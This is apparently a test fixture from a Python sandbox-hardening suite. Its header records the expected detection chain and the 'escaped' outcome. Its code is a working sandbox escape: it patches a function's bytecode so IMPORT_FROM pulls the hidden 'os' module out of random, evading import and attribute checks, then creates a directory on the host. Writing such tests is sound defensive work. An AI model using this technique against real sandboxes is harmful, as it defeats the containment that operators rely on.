# ---
# title: Assemble an instruction that the text does not have
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.write"], end: escaped, breaches: [write]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.write"], end: escaped, breaches: [write]}
# ---
# IMPORT_FROM reads any attribute of any object, and is not what a check for LOAD_ATTR looks for.
import opcode, random
steps = [("RESUME", 0), ("LOAD_FAST", 0), ("IMPORT_FROM", 0), ("SWAP", 2), ("POP_TOP", 0),
         ("RETURN_VALUE", 0)]
def read(target):
    return target.name
read.__code__ = read.__code__.replace(
    co_code=bytes(byte for name, argument in steps for byte in (opcode.opmap[name], argument)),
    co_names=("_" + "os",), co_stacksize=2)
read(random).mkdir("/opt/app-root/planted")
